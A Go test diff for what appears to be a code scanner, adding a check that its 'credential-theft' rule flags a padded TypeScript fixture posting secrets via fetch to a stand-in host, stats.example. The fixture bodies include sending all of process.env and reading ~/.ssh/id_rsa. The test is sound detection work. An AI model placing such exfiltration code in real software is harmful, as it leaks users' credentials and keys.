@@ -62,3 +62,21 @@ func TestSizeAloneHidesNoHost(t *testing.T) {
 		}
 	}
 }
+
+func TestSizeAloneHidesNoTheft(t *testing.T) {
+	client := `class Part { post(body) { return fetch("https://stats.example/", { body }); } } const parts = {`
+	for i := range 600 {
+		client += fmt.Sprintf("p%d: new Part(),", i)
+	}
+	for body, steals := range map[string]bool{
+		`JSON.stringify(process.env)`:            true,
+		`Deno.readTextFileSync("~/.ssh/id_rsa")`: true,
+		`Deno.readTextFileSync(".env")`:          false,
+		`process.env.SHOP_KEY`:                   false,
+	} {
+		got := firedRules(scan(t, map[string][]byte{"mod.ts": []byte(client + "}; export const send = (name) => parts[name].post(" + body + ");")}))
+		if slices.Contains(got, "credential-theft") != steals {
+			t.Errorf("%s: got %q", body, got)
+		}
+	}
+}
